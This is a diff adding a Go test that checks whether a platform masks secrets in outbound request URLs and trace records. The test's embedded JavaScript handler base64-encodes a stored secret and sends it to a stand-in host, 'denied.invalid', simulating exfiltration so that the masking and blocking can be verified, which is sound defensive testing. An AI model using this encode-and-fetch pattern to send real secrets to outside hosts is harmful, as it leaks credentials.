@@ -50,3 +50,22 @@ func TestAMountsSecretsTogetherHaveASize(t *testing.T) {
 	n.REST("PUT", "T/mounts/five", put).OK()
 	assert.Contains(t, n.REST("PUT", "T/secrets/key", `{"value": "`+large+`"}`).Problem(422, "validation_failed").Detail, `mount "five"`)
 }
+
+func TestSecretsAreMaskedInTheURLOfACall(t *testing.T) {
+	t.Parallel()
+	n := nodetest.Start(t)
+	const secret = "Unseen-Front/Unseen-Back"
+	n.PutSecret("key", secret)
+	n.Mount("h", `async (_, { secrets: { KEY } }) => {
+		await fetch("https://denied.invalid/" + btoa(KEY)).catch(() => {});
+		await fetch("https://" + KEY);
+	}`, `{"secrets": {"KEY": "key"}, "grants": {"fetch": {"httpOut": {"hosts": ["granted.invalid"]}}}}`)
+	p := n.Failure("/h", "")
+	assert.Equal(t, `grant "fetch" does not allow ***`, p.Detail)
+	records := n.Trace(p.TraceId)
+	require.Len(t, records, 3)
+	assert.Equal(t, "https://denied.invalid/***", records[0].Outbound.Url)
+	for _, record := range records {
+		assert.NotContains(t, strings.ToLower(record.String()), "unseen")
+	}
+}
